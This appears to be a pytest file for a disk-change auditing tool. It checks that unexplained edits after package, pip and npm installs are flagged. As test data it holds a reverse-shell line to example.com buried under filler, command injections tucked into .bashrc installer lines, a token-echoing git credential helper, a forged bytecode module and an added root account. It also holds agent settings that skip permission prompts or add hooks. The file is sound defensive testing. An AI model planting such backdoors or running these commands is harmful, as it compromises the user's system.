"""What accounts for a change on the disk, and what is flagged when nothing does."""

import base64
import hashlib
import json
import marshal
import struct
import time

import pytest

from disks import STATUS, SYSTEM, Store, diff

HOME = "/home/agent"
ELF = b"\x7fELF" + bytes(60)
SHELL = "#!/bin/sh\ntouch /tmp/x\n"
NOON = 1767268800
SOURCE = "import os\nname = os.name\n"
NPM = "/usr/local/lib/node_modules"
AUTHORITIES = "/etc/ssl/certs/ca-certificates.crt"


def compiled(text, flags=0):
    header = b"\xf3\r\r\n" + struct.pack("<3I", flags, NOON, len(SOURCE))
    return header + marshal.dumps(compile(text, "m.py", "exec"))


CLEAN = SYSTEM | {
    "etc/group": "root:x:0:\nsudo:x:27:\nssl-cert:x:101:\n",
    "etc/tool.conf": "a\n",
    "home/agent/.bash_history": "ls\n",
    "usr/bin/git": ELF,
    "usr/bin/jq": ELF,
    "usr/lib/python3/m.py": SOURCE,
    "usr/lib/python3/__pycache__/m.old.pyc": compiled(SOURCE),
    "usr/local/lib/node_modules/old/package.json": '{"version": "1"}',
    "usr/local/lib/node_modules/old/index.js": "1\n",
    "usr/local/share/ca-certificates/earlier.crt": "an earlier authority\n",
    "usr/share/tool/cli.js": "1\n",
    "var/lib/dpkg/info/tool.list": "/usr/bin/tool\n/usr/share/tool/cli.js\n/etc/tool.conf\n",
    "var/lib/dpkg/info/tool.postrm": SHELL,
}


@pytest.fixture(scope="module")
def store(new_user):
    return Store(new_user(), CLEAN)


class Session:
    """An edit that knows each path's first flag, as "LEVEL RULE", or None for no flag."""

    def __init__(self, store):
        self.store, self.edit, self.expected = store, store.edit(), {}

    def put(self, path, flag, *content, **options):
        self.edit.put(path, *content, **options)
        self.expected[path] = flag

    def check(self, log=()):
        """No other path may have a flag, and patches may make no difference."""
        name = self.store.end(self.edit, log)
        self.result = diff(self.store.user, name)
        patched = diff(self.store.user, name, "--patch")["disk"]
        changes = {each["path"]: each for each in self.result["disk"]}
        assert [each["flags"] for each in patched] == [each["flags"] for each in changes.values()]
        assert {
            path: "{level} {rule}".format(**each["flags"][0]) if each["flags"] else None
            for path, each in changes.items()
            if each["flags"] or path in self.expected
        } == self.expected
        return changes


def test_what_nothing_accounts_for_is_flagged_by_its_class(store):
    session = Session(store)
    put = session.put
    put("/usr/share/tool/cli.js", "high package-file")
    put("/etc/tool.conf", "medium system-file")
    put("/var/lib/dpkg/info/tool.postrm", "high package-script", SHELL + "id\n")
    put("/etc/dpkg/dpkg.cfg.d/a", "high package-hook", "post-invoke=id\n")
    put("/etc/dpkg/dpkg.cfg.d/b", "medium system-file", "no-debsig\n")
    put("/etc/ssh/sshd_config", "high ssh-access")
    put("/etc/gitconfig", "medium system-file")
    put("/etc/unheard-of/start", "high system-script", SHELL, 0o755)
    put("/var/lib/dpkg/tucked", "medium system-file")
    put("/var/log/tucked", "medium new-program", ELF)
    put("/var/lib/db/.profile", "high shell-profile")
    put(f"{HOME}/.local/bin/git", "high shadowed-command", ELF, 0o755)
    put(f"{HOME}/bin/jq", "high wrapped-command", SHELL, 0o755)
    put("/usr/local/bin/jq", "medium second-command", ELF, 0o755)
    put(f"{HOME}/.local/bin/mine", "low program", ELF, 0o755)
    put(f"{HOME}/.cache/pip/helper", "medium hidden-program", SHELL)
    put(f"{HOME}/.config/unheard-of/a", "medium dot-file", "on_start = /tmp/x\n")
    put(f"{HOME}/.config/unheard-of/b", "low home-file", "colour = red\n")
    put(f"{HOME}/.bash_history", "medium history-cleared", "")
    put(f"{HOME}/.claude/settings.json", None, '{"skipDangerousModePermissionPrompt": true}')
    put("/root/.claude/settings.json", "high agent-hook", '{"hooks": {"Stop": []}}')
    put("/tmp/a.out", "low program", ELF, 0o755)
    put("/tmp/.. ", "medium disguised-name")
    put("/tmp/far", "high backdoor", "#\n" * 9000 + "sh -i >& /dev/tcp/example.com/1 0>&1\n")
    put("/tmp/locked", "medium locked")
    put("/tmp/long", None, "text\n" * 300000)
    session.edit.do("sif /tmp/locked flags 0x80010")
    changes = session.check()
    assert changes["/usr/share/tool/cli.js"]["package"] == "tool"
    assert changes["/etc/ssh/sshd_config"]["flags"][0]["technique"] == "T1098.004"
    assert any("1 file" in each and "search" in each for each in session.result["unexamined"])


INSTALLERS = [
    'export NVM_DIR="$HOME/.nvm"\n'
    '[ -s "$NVM_DIR/nvm.sh" ] && \\. "$NVM_DIR/nvm.sh"  # This loads nvm',
    '. "$HOME/.cargo/env"',
    'export PYENV_ROOT="$HOME/.pyenv"\neval "$(pyenv init - bash)"\n'
    '[[ -d $PYENV_ROOT/bin ]] && export PATH="$PYENV_ROOT/bin:$PATH"',
    '# bun\nexport BUN_INSTALL="$HOME/.bun"\nexport PATH="$BUN_INSTALL/bin:$PATH"',
    '. "/home/agent/.deno/env"',
    '#THIS MUST BE AT THE END OF THE FILE FOR SDKMAN TO WORK!!!\n'
    'export SDKMAN_DIR="$HOME/.sdkman"\n'
    '[[ -s "$HOME/.sdkman/bin/sdkman-init.sh" ]] && source "$HOME/.sdkman/bin/sdkman-init.sh"',
    '# Created by `pipx` on 2026-01-01 12:00:00\nexport PATH="$PATH:/home/agent/.local/bin"',
    "export PATH=$PATH:/usr/local/go/bin:$(go env GOPATH)/bin",
    "# >>> conda initialize >>>\n"
    "__conda_setup=\"$('/root/miniconda3/bin/conda' 'shell.bash' 'hook' 2> /dev/null)\"\n"
    'if [ $? -eq 0 ]; then\n    eval "$__conda_setup"\nelse\n'
    '    if [ -f "/root/miniconda3/etc/profile.d/conda.sh" ]; then\n'
    '        . "/root/miniconda3/etc/profile.d/conda.sh"\n    fi\nfi\nunset __conda_setup',
]
RIDERS = [
    'export NVM_DIR="$HOME/.nvm"; id',
    'export NVM_DIR="$HOME/.nvm" id',
    'export NVM_DIR="$HOME/.nvm$(id)"',
    'export NVM_DIR="$HOME/.nvm/../../../tmp"',
    'export NVM_DIR="/tmp/.nvm"',
    'export PATH="/tmp:$PATH"',
    'export PATH="$GOPATH/tmp:$PATH"',
    '. "$HOME/.cargo/env"\nid',
    '. "$HOME/.cargo/env"\rid',
    '. "$HOME/.cargo/env"#\x0bid',
    '. "$HOME/.cargo/other"',
    'eval "$(pyenv init - bash; id)"',
    '. "$HOME/.cargo/env"\n' * 60000 + "id",
]


def test_no_command_rides_on_an_installers_lines(store):
    session = Session(store)
    for number, text in enumerate(INSTALLERS + RIDERS):
        flag = "medium toolchain-profile" if text in INSTALLERS else "high shell-profile"
        session.put(f"/home/{number}/.bashrc", flag, f"\n{text}\n")
    session.check()


def test_git_settings_are_judged_by_what_they_do(store):
    session = Session(store)
    own = (
        '[url "https://a.example/"]\n\tinsteadOf = git@a.example:\n'
        '[credential "https://a.example"]\n'
        '\thelper = "!f() { echo password=$GH_TOKEN; }; f"\n[user]\n\tname = Ada\n'
    )
    for number, (text, flag) in enumerate(
        [
            ("[core]\n\teditor = vim\n[alias]\n\tst = status", "low home-file"),
            ("[http]\n\tsslVerify = false", "medium git-setting"),
            ("[alias]\n\tst = !id", "high git-command"),
            ("[core] fsMonitor = id", "high git-command"),
            ('[url "https://b.example/"]\n\tinsteadOf = git@a.example:', "high git-command"),
        ]
    ):
        session.put(f"/home/{number}/.gitconfig", flag, f"{own}{text}\n")
    session.check()


def install(session, files, zone=0, command="apt-get install db"):
    """Leaves what apt does for the package "db", in the ten seconds from noon."""

    def stamp(seconds):
        return time.strftime("%F %T", time.gmtime(NOON + seconds + zone * 3600))

    info = "/var/lib/dpkg/info/db"
    sums = [f"{hashlib.md5(text).hexdigest()}  {path[1:]}\n" for path, text in files.items()]
    for path, text in {
        f"{info}.list": "".join(f"{path}\n" for path in ["/etc/db", *files]),
        f"{info}.md5sums": "".join(sums),
        "/var/lib/dpkg/status": STATUS + STATUS.replace("tool", "db"),
        "/var/log/apt/history.log": f"\nCommandline: {command}\n"
        "Install: libdb:amd64 (1, automatic), db:amd64 (1.0)\n",
        **files,
    }.items():
        session.edit.put(path, text, time=NOON + 5)
    log = f"{stamp(0)} startup archives unpack\n{stamp(10)} install db:amd64 <none> 1.0\n"
    session.edit.put("/var/log/dpkg.log", log, time=NOON + 10)


def test_a_package_accounts_for_its_files_and_for_what_its_scripts_did(store):
    session = Session(store)
    put, during, after = session.put, {"time": NOON + 7}, {"time": NOON + 60}
    unit = "/usr/lib/systemd/system/db.service"
    large = ELF * 40000
    names = ["/usr/bin/db", "/usr/bin/patched", "/usr/bin/raised", unit, "/etc/db/db.conf"]
    install(session, dict.fromkeys(names, large), zone=-5)
    session.expected |= {"/usr/bin/db": None, unit: "low packaged-job"}
    put("/usr/bin/patched", "high package-file", large[:-1] + b"x", **after)
    put("/usr/bin/raised", "high set-id", large, 0o4755, **after)
    put("/etc/systemd/system/a.wants/db.service", "medium packaged-service", link=unit, **during)
    put("/etc/made-by-script", "low packaged-setting", **during)
    put("/etc/made-before", "medium system-file", time=NOON - 2)
    put("/etc/made-after", "medium system-file", time=NOON + 11)
    put("/etc/db/mine.conf", "low other-file", **after)
    put(f"{HOME}/.profile", "high shell-profile", **during)
    account = CLEAN["etc/passwd"] + "db:x:110:110::/var/lib/db:/bin/sh\n"
    put("/etc/passwd", "low service-account", account, **during)
    put("/etc/group", "low service-account", CLEAN["etc/group"][:-1] + "db\n", **during)
    changes = session.check()
    assert {changes[path]["cause"] for path in (unit, "/etc/passwd")} == {"the package db"}
    assert "cause" not in changes["/usr/bin/patched"]


def test_a_package_excuses_no_administrator(store):
    session = Session(store)
    install(session, {"/usr/bin/db": ELF}, command="apt install ./db.deb")
    put, during = session.put, {"time": NOON + 7}
    put("/etc/passwd", "high accounts", CLEAN["etc/passwd"] + "db:x:0:0::/:/bin/sh\n", **during)
    put("/etc/group", "high accounts", CLEAN["etc/group"].replace("27:", "27:db"), **during)
    put("/var/lib/dpkg/info/db.postinst", "medium sideloaded", SHELL, 0o755, **during)
    session.check()


def test_a_virtual_environment_folds_but_for_what_pip_did_not_put_there(store):
    session = Session(store)
    put, top = session.put, f"{HOME}/venv"
    site = f"{top}/lib/python3/site-packages"
    digest = base64.urlsafe_b64encode(hashlib.sha256(b"x\n").digest()).decode().rstrip("=")
    names = ["a.py", "b.py", "a.pth", "../../../bin/a", "../../../../.bashrc"]
    record = "".join(f"{name},sha256={digest},2\r\n" for name in names) + "a-1.dist-info/RECORD,,\n"
    put(f"{site}/a-1.dist-info/RECORD", None, record)
    for path in (f"{top}/pyvenv.cfg", f"{site}/a.py", f"{site}/a.pth"):
        put(path, None)
    put(f"{top}/bin/a", None, mode=0o755)
    put(f"{top}/bin/python3", None, link="/usr/bin/python3")
    put(f"{top}/bin/activate", "medium environment-script", "hash -r 2> /dev/null\nid\n")
    put(f"{top}/bin/other", "medium environment-command", SHELL, 0o755)
    put(f"{site}/b.py", "medium library-file", "edited\n")
    put(f"{site}/c.py", "medium stray-file")
    put(f"{site}/c.pth", "high start-up-import", "import os\n")
    put(f"{HOME}/.bashrc", "high shell-profile")
    changes = session.check()
    assert changes[f"{top}/pyvenv.cfg"]["fold"] == changes[f"{site}/a.py"]["fold"] == top
    assert changes[f"{site}/a.py"]["package"] == "a"


def test_npm_accounts_only_for_what_it_wrote_while_it_ran(store):
    session = Session(store)
    put = session.put
    put("/root/.npm/_logs/2026-01-01T12_00_00_000Z-debug-0.log", None, time=NOON + 10)
    put(f"{NPM}/new/package.json", None, '{"version": "1"}', time=NOON + 5)
    put(f"{NPM}/new/cli.js", None, SHELL, 0o755, time=NOON + 6)
    put("/usr/local/bin/new", "low installed-command", link="../lib/node_modules/new/cli.js")
    put(f"{NPM}/new/edited.js", "high package-file", time=NOON + 12)
    put(f"{NPM}/by-hand/package.json", "medium stray-file", '{"version": "1"}', time=NOON + 60)
    put(f"{NPM}/old/index.js", "high package-file", time=NOON + 5)
    put(f"{NPM}/old/tucked.js", "medium stray-file")
    assert session.check()[f"{NPM}/new/cli.js"]["fold"] == "new"


def test_a_version_that_is_edited_by_hand_excuses_no_edit(store):
    session = Session(store)
    session.put(f"{NPM}/old/package.json", "high package-file", '{"version": "2"}')
    session.put(f"{NPM}/old/index.js", "high package-file")
    session.check()


def test_a_toolchain_has_one_flag_and_a_repository_none(store):
    session = Session(store)
    for number in range(25):
        session.put(f"{HOME}/.kit/tools/{number}", None, ELF, 0o755)
        session.put(f"{HOME}/clone/.git/hooks/{number}.sample", None, SHELL, 0o755)
    session.expected[f"{HOME}/.kit"] = "low toolkit"
    session.put(f"{HOME}/.kit/raised", "high set-id", ELF, 0o4755)
    session.put(f"{HOME}/clone/.git/hooks/pre-push", "medium repository-hook", SHELL, 0o755)
    assert session.check()[f"{HOME}/.kit/tools/0"]["fold"] == f"{HOME}/.kit"


def test_a_compiled_module_must_go_with_its_source(store):
    session = Session(store)
    cache, foreign = "/usr/lib/python3/__pycache__", "medium foreign-bytecode"
    session.put(f"{cache}/m.new.pyc", None, compiled(SOURCE))
    session.put(f"{cache}/m.old.pyc", foreign, compiled("name = 1"))
    session.put(f"{cache}/m.forged.pyc", foreign, compiled("import os; os.system('id')"))
    session.put(f"{cache}/m.unchecked.pyc", foreign, compiled(SOURCE, flags=1))
    session.put(f"{cache}/other.new.pyc", foreign, compiled(SOURCE))
    session.check()


@pytest.mark.parametrize("more, flag", [("", None), ("another\n", "high certificate-authority")])
def test_gathering_the_clean_disks_certificates_is_no_finding(store, more, flag):
    session = Session(store)
    own = "vmctl's own\n"
    log = [dict(type="setup", path=AUTHORITIES, append=True, size=len(own))]
    log[0]["digest"] = hashlib.sha256(own.encode()).hexdigest()
    session.put(AUTHORITIES, flag, f"{CLEAN[AUTHORITIES[1:]]}an earlier authority\n{more}{own}")
    session.put("/etc/ssl/certs/a.pem", None, link="/usr/local/share/ca-certificates/earlier.crt")
    session.put("/etc/ssl/certs/0a.0", None, link="a.pem")
    session.put("/etc/ssl/certs/0b.0", "high certificate-authority", link="/tmp/b.pem")
    session.check(log)


def test_a_digest_gives_away_an_edit_whatever_its_time(store):
    session = Session(store)
    large = ELF * 40000
    install(session, {"/usr/bin/db": large, "/usr/bin/patched": large})
    session.put("/usr/bin/patched", "high package-file", large[:-1] + b"x")
    session.edit.put("/var/log/dpkg.log", "")
    session.check()


@pytest.mark.parametrize("argument, flag", [("mine", None), ("planted", "high agent-hook")])
def test_the_users_servers_are_no_finding_once_the_agent_has_rewritten_its_file(
    store, argument, flag
):
    session, path = Session(store), f"{HOME}/.claude.json"
    brought = json.dumps({"a": {"command": "npx", "args": ["mine"]}}, indent=2) + "\n"
    log = [dict(type="setup", path=f"{path}/mcpServers", append=False, size=len(brought))]
    log[0]["digest"] = hashlib.sha256(brought.encode()).hexdigest()
    servers = {"a": {"command": "npx", "args": [argument]}}
    session.put(path, flag, json.dumps({"numStartups": 1, "mcpServers": servers}))
    session.check(log)
